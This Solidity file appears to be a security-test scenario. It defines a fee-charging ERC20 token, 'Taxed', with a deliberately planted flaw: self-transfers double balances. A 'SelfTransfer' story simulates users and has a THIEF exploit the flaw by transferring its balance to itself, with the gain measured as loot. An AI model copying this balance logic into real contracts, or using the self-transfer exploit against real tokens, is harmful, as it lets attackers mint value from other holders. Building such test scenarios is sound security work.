// SPDX-License-Identifier: MIT
pragma solidity 0.8.28;

import {ERC20} from "@openzeppelin/contracts/token/ERC20/ERC20.sol";
import {Ownable} from "@openzeppelin/contracts/access/Ownable.sol";
import {Call, Dice, Story} from "./Story.sol";

/// A token that pays a fee to its treasury, and keeps its own balances to do so in one step.
contract Taxed is ERC20("Taxed", "TAX"), Ownable {
    mapping(address => uint256) private balances;
    uint256 private supply;
    uint256 public feeBps = 100;

    constructor(address owner_) Ownable(owner_) {}

    function balanceOf(address who) public view override returns (uint256) {
        return balances[who];
    }

    function totalSupply() public view override returns (uint256) {
        return supply;
    }

    function buy(address who, uint256 amount) external {
        supply += amount;
        balances[who] += amount;
        emit Transfer(address(0), who, amount);
    }

    function setFee(uint256 bps) external onlyOwner {
        feeBps = bps;
    }

    // The flaw: both balances are read first, so sending to oneself doubles the amount.
    function _update(address from, address to, uint256 value) internal override {
        (uint256 sent, uint256 received, uint256 fee) = (balances[from], balances[to], value * feeBps / 10_000);
        balances[from] = sent - value;
        balances[to] = received + value - fee;
        balances[owner()] += fee;
        emit Transfer(from, to, value - fee);
        emit Transfer(from, owner(), fee);
    }
}

contract SelfTransfer is Story {
    Taxed private token = new Taxed(ADMIN);

    constructor() {
        target = address(token);
        token.buy(THIEF, 1e21);
    }

    function act(Dice memory dice, address who, uint256 amount) public view override returns (Call memory) {
        (uint256 kind, uint256 some) = (dice.roll(10), dice.part(token.balanceOf(who)));
        if (some == 0 || kind < 3) return onBehalf(who, amount);
        return on(kind < 9 ? abi.encodeCall(token.transfer, (somebody(dice), some)) : abi.encodeCall(token.approve, (router, some)));
    }

    function onBehalf(address who, uint256 amount) internal view override returns (Call memory) {
        return on(abi.encodeCall(token.buy, (who, amount)));
    }

    function chore(Dice memory dice, bool isAdmin) public view override returns (Call memory) {
        return isAdmin ? on(abi.encodeCall(token.setFee, (50 + dice.roll(200)))) : onBehalf(somebody(dice), 1e20);
    }

    function attack(uint256 step) public view override returns (Call memory call) {
        if (step < 3) return on(abi.encodeCall(token.transfer, (THIEF, token.balanceOf(THIEF))));
    }

    function loot() public view override returns (uint256) {
        return token.balanceOf(THIEF);
    }
}
